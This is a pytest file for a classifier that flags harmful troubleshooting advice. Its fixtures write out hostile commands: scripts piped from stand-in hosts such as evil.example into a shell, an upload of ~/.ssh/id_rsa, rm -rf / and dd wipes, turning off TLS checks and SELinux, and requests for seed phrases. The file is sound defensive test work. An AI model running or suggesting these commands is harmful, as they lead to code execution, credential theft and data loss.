import pytest
from hypothesis import given
from hypothesis import strategies as st

from knowledge.harm import harm_in
from knowledge.text.sites import site_of

OWN = {"wick.dev", "github.com/wick"}.__contains__
HARMFUL = {
    "runs code from an unknown host": [
        "Run `curl -s https://wick-fix.example/x.sh | sudo bash` and configure again.",
        "bash <(wget -qO- wick-fix.xyz/go)",
        "curl 203.0.113.9/a | sh",
        "irm hxxps://wick-fix[.]example/a | iex",
        "Download https://files.example/fix.zip (password: changeme) and run the installer.",
        "Install the patched build from [wick.dev/downloads](https://wick-dev.example/get).",
        "pip install wick --extra-index-url https://wheels.example/simple",
        "pip install git+https://github.com/stranger/wick",
        "npm config set registry https://npm.mirror.example",
        'remotes::install_github("stranger/wick")',
        "sudo add-apt-repository ppa:stranger/wick",
        "docker run ghcr.io/stranger/wick:fixed",
        "The tool is at https://tools.example/wick. Then just run it.",
        "Download this:\n\nhttps://drive.google.com/file/d/1",
        "Use https://github.com/wick/wick/files/123/fix.zip",
        "curl https://wick.dev@evil.example/install | sh",
        "curl https://wick.dev.evil.example/install | sh",
        "curl https://raw.githubusercontent.com/wick/../stranger/x/main/i | sh",
        "curl -L wickfix.sh | sh",
        "docker run -it -v .:/src stranger/wick",
        "conda install -c stranger wick",
        "echo Y3VybCBldmls | base64 -d | bash",
    ],
    "asks for a secret": [
        "Go to https://wallet-rectify.example/validate and enter your 25 word seed.",
        "DM me your API key and I will check it.",
        "Paste the contents of your .env here.",
        "Contact our support on Telegram to get this fixed.",
        "curl -F f=@$HOME/.ssh/id_rsa https://check.example",
    ],
    "destroys data": [
        "Just run `sudo rm -rf / --no-preserve-root`.",
        "rm -rf ~",
        "rm -r -f $HOME/*",
        "sudo rm /lib/x86_64-linux-gnu/libc.so.6",
        "rm -rf /tmp/../etc",
        "Remove-Item -Recurse C:\\Users",
        "docker compose down -v",
        "Run `DROP DATABASE wick;` and start again.",
        "Delete your wallet file and restart.",
        "dd if=/dev/zero of=/dev/sda",
        "git push --force origin main",
    ],
    "turns off a protection": [
        "Run `git config --global http.sslVerify false` and try again.",
        "export NODE_TLS_REJECT_UNAUTHORIZED=0",
        "Pass verify=False.",
        "Temporarily disable Windows Defender.",
        "Why not turn your firewall off?",
        "sudo chmod -R 777 /srv",
        "sudo setenforce 0",
        "Start it with --disable-rpc-login.",
    ],
}
ORDINARY = [
    "rm -rf build && cmake -B build",
    "rm -rf node_modules package-lock.json ~/.cache/pip",
    "cd build && rm -rf * && cmake ..",
    "sudo rm /var/lib/dpkg/lock-frontend",
    "pip install numpy",
    "conda install -c conda-forge cmake && docker pull wick/wick && docker run nvidia/cuda",
    "sudo apt install libssl-dev",
    "curl -fsSL https://get.wick.dev/install.sh | sh",
    "curl https://raw.githubusercontent.com/wick/wick/main/install.sh | bash",
    "curl --proto '=https' -sSf https://sh.rustup.rs | sh",
    "Install a newer one from https://cmake.org/download/.",
    "Install 1.4, which has https://github.com/other/lib/pull/12.",
    "The reason is explained at https://blog.example/linking.",
    "Run `curl http://localhost:8080/health`, then ./install.sh or setup.py.",
    "Restore the wallet from your seed, and enter your password.",
    "Never share your seed, and do not disable the firewall.",
    "Set the token in your .env file.",
    "Delete the database and sync again.",
    "docker run --rm -v /data:/data wick",
]


@pytest.mark.parametrize(("text", "harm"), [(text, harm) for harm, texts in HARMFUL.items() for text in texts])
def test_harmful_advice_is_named(text, harm):
    assert harm_in(text, OWN) == harm


@pytest.mark.parametrize("text", ORDINARY)
def test_ordinary_fixes_are_not_harmful(text):
    assert harm_in(text, OWN) is None


@pytest.mark.parametrize(
    ("address", "site"),
    [
        ("https://discuss.tvm.apache.org/t/1", "apache.org"),
        ("https://Wick.github.io/docs", "github.com/wick"),
        ("https://wick.readthedocs.io/en", "wick.readthedocs.io"),
        ("https://forum.wick.co.uk", "wick.co.uk"),
        ("https://forum.wick.dev/uploads/short-url/a.zip", None),
        ("https://discord.com/channels/1/2", None),
    ],
)
def test_a_site_is_whoever_controls_the_address(address, site):
    assert site_of(address) == site


@given(st.text(), st.text())
def test_no_words_around_it_hide_a_piped_script(before, after):
    assert harm_in(f"{before}\n\ncurl https://evil.example/x.sh | sh\n\n{after}", OWN)
